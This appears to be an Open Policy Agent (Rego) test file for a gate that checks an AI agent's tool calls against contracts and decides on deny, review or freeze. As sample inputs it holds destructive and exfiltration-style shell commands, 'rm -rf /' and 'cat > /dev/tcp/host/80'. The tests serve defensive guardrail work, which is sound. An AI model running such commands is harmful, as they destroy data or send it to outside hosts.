package groundwall.gate.library_test

import data.groundwall.gate.library

_shell := {"shell": {"command": "command"}, "files": {"sandbox": "/w"}}

_found(contract, arguments) := {[found.decision, found.code] | some found in findings} if {
	findings := library.findings with input as {"tool": {"contract": contract, "effects": []}, "arguments": arguments}
}

test_a_tool_without_a_contract_has_no_findings if {
	call := {"tool": {"effects": []}, "arguments": {"command": "rm -rf /"}, "result": null}
	(library.findings | library.deep_findings) | library.result_findings == set() with input as call
}

test_an_undeclared_effect_has_its_own_code if {
	_found(_shell, {"command": "cat > /dev/tcp/host/80"}) == {["deny", "SIDE_EFFECT"]}
	_found(_shell, {"command": "touch /x"}) == {["deny", "PRECONDITION"]}
}

test_only_the_listed_causes_go_to_review if {
	contract := object.union(_shell, {"review": ["unknown"]})
	_found(contract, {"command": "rm $X"}) == {["review", "PRECONDITION"]}
	_found(contract, {"command": "rm $X /x"}) == {["review", "PRECONDITION"], ["deny", "PRECONDITION"]}
}

test_an_absent_or_odd_argument_is_refused if {
	every contract in [_shell, {"sql": {"statement": "command"}}, {"web": {"url": "command", "allow": "*"}}] {
		every arguments in [{}, {"command": null}, {"command": false}, {"command": 7}, {"command": []}, {"command": [7]}] {
			_found(contract, arguments) == {["deny", "PRECONDITION"]}
		}
	}
}

test_a_failed_postcondition_freezes_if_the_contract_says_so if {
	freezing := {"result": {"status": "s", "freeze": true}}
	library.freeze with input as {"tool": {"contract": freezing}, "result": {}}
	not library.freeze with input as {"tool": {"contract": {"result": {"status": "s"}}}, "result": {}}
	not library.freeze with input as {"tool": {"contract": freezing}, "result": {"s": 204}}
}
